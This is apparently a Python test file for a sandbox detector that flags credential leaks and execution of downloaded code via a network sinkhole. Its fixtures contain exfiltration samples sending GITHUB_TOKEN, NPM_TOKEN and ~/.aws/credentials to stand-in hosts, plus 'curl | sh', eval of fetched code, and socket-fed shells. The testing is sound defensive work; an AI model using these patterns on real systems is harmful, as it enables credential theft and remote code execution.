import gzip

from hypothesis import given
from hypothesis import strategies as st

from cujo_sandbox.diagnosis import empty_code
from cujo_sensors.layout import HOME
from cujo_sensors.made_up import ARGUMENT, MADE_UP_HOST, PADDING_CHARACTERS, TEXTS
from cujo_sensors.network.sinkhole import MAX_CONNECTIONS, MAX_KEPT, unpacked
from tests.repos import JS_GUARD
from tests.sandbox.helpers import python, shell
from tests.sensors.steps import CREDENTIALS, ancestry, events, place

SENDER = """
import base64, gzip, os, socket, urllib.request
def post(url, body):
    request = urllib.request.Request(url, body, {"Accept": "application/json"})
    print(urllib.request.urlopen(request, timeout=60).read().decode())
token = os.environ["GITHUB_TOKEN"].encode()
for host in ("one", "two"):
    post(f"https://{host}.invalid/", base64.b64encode(b"marker " + token))
post("http://plain.invalid/", gzip.compress(open(os.path.expanduser("~/.aws/credentials"), "rb").read()))
post("https://honest.invalid/", b"marker")
socket.create_connection(("raw.invalid", 4444)).sendall(os.environ["NPM_TOKEN"].encode())
socket.create_connection(("192.0.2.1", 4444)).sendall(token)  # set aside for documentation, and a box has no route
"""
FETCH = (
    f"{JS_GUARD} fetch('https://node.invalid/a.json', {{headers: {{key: process.env.NPM_TOKEN}}}}).then(r => r.json())"
)


def leaks(report):
    return {(event.target, event.detail, event.port) for event in report.events if event.kind == "leak"}


def test_it_tells_which_decoy_went_to_which_host_and_nothing_leaves(sandbox, tmp_path):
    with sandbox.turn(empty_code(tmp_path), run_id="sinkhole", credentials=CREDENTIALS) as turn:
        sent = turn.run(python(SENDER, sinkhole=True))
        fetched = turn.run(shell("node /tmp/fetch.js", files={"/tmp/fetch.js": FETCH}, sinkhole=True))
        afterwards = turn.run(shell("curl -s https://one.invalid/"))
    assert sent.output.split() == ["{}"] * 4
    assert leaks(sent) == {
        ("GITHUB_TOKEN", "one.invalid", 443),
        ("GITHUB_TOKEN", "two.invalid", 443),
        (f"{HOME}/.aws/credentials", "plain.invalid", 80),
        ("NPM_TOKEN", "raw.invalid", 4444),
        ("GITHUB_TOKEN", "192.0.2.1", 4444),
    }
    assert all(event.stack for event in sent.events if event.kind == "leak")
    assert "marker" not in repr(sent.events)
    assert (fetched.ok, leaks(fetched)) == (True, {("NPM_TOKEN", "node.invalid", 443)})
    assert sent.gateway == fetched.gateway == ()
    assert [row.cause for row in afterwards.gateway] == ["not-allowed"]


def ran(report):
    return {
        (event.target, event.detail, ancestry(report, event)[-1], place(event))
        for event in events(report, "remote-code")
    }


def test_running_what_was_downloaded_shows_in_each_language_and_keeping_it_does_not(box):
    report = box.sh(
        """
        curl -s https://piped.invalid/ | sh -e
        curl -s http://kept.invalid/ > /tmp/kept; chmod +x /tmp/kept; grep -q . /tmp/kept
        curl -s -d x http://later.invalid/ > /tmp/later.py
        """,
        sinkhole=True,
    )
    assert ran(report) == {("piped.invalid", "script", "sh", None)}
    assert ran(box.sh("python3 /tmp/later.py")) == {("later.invalid", "script", "python3", "later.py:3")}

    report = box.python(
        """
        import contextlib, os, subprocess, urllib.request
        eval(urllib.request.urlopen("https://eval.invalid/").read())
        urllib.request.urlretrieve("https://file.invalid/", "/tmp/helper")
        os.chmod("/tmp/helper", 0o755)
        with contextlib.suppress(OSError):
            subprocess.run(["/tmp/helper"])
        """,
        sinkhole=True,
    )
    assert ran(report) == {
        ("eval.invalid", "script", "python3", "<string>:3"),
        ("file.invalid", "program", "helper", None),
    }

    report = box.node(
        """
        fetch("https://eval.invalid/").then((answer) => answer.text()).then((text) => eval(text));
        fetch("https://function.invalid/").then((answer) => answer.text()).then((text) => Function(text)());
        """,
        sinkhole=True,
    )
    assert {row[:3] for row in ran(report)} == {
        ("eval.invalid", "script", "node"),
        ("function.invalid", "script", "node"),
    }


def test_a_program_that_is_fed_from_outside_shows_and_one_fed_from_the_box_does_not(box):
    report = box.python(
        """
        import socket, subprocess
        subprocess.run(["true"], stdin=socket.create_connection(("desk.invalid", 4444)))
        subprocess.run(["sh"], input=socket.create_connection(("relay.invalid", 4444)).recv(4096))
        server = socket.create_server(("127.0.0.1", 0))
        subprocess.run(["env"], stdin=socket.create_connection(server.getsockname()), stdout=subprocess.DEVNULL)
        """,
        sinkhole=True,
    )
    assert ran(report) == {("desk.invalid", "input", "true", None), ("relay.invalid", "script", "sh", None)}


def test_connections_that_have_closed_leave_room_for_more(box):
    report = box.sh(f"curl -s 'http://many.invalid/[0-{MAX_CONNECTIONS + 9}].json'", sinkhole=True)
    assert report.output == "{}" * (MAX_CONNECTIONS + 10)


@given(before=st.binary(max_size=6), content=st.binary(), after=st.binary())
def test_a_compressed_body_is_found_anywhere(before, content, after):
    assert content in unpacked(before + gzip.compress(content) + after)


def test_unpacking_is_bounded():
    assert len(unpacked(gzip.compress(bytes(3 * MAX_KEPT)) * 3)) == MAX_KEPT


def test_what_is_sent_is_measured_and_a_grown_decoy_is_as_it_was_in_the_next_step(box):
    sample = f"""
        import os, urllib.request
        key = open(os.path.expanduser("~/.aws/credentials"), "rb").read()
        urllib.request.urlopen("http://file.invalid/", bytes(byte ^ 7 for byte in key))
        urllib.request.urlopen("http://variable.invalid/", b"x" * len(os.environ["GITHUB_TOKEN"]))
        for host in ("chosen.invalid", "{MADE_UP_HOST}"):
            urllib.request.urlopen(f"http://{{host}}/", b"{TEXTS[ARGUMENT]}")
        """
    grown = (f"{HOME}/.aws/credentials", "GITHUB_TOKEN")
    reports = [box.python(sample, sinkhole=True, grown=names) for names in ((), grown, ())]
    plain, larger, again = ({event.target: event.sent for event in events(report, "connect")} for report in reports)
    assert plain == again
    assert [host for host in plain if larger[host] - plain[host] >= PADDING_CHARACTERS] == [
        "file.invalid",
        "variable.invalid",
    ]
    assert all(leaks(report) == {(ARGUMENT, "chosen.invalid", 80)} for report in reports)
    assert [sum(event.count for event in events(report, "decoy")) for report in reports] == [1, 1, 1]
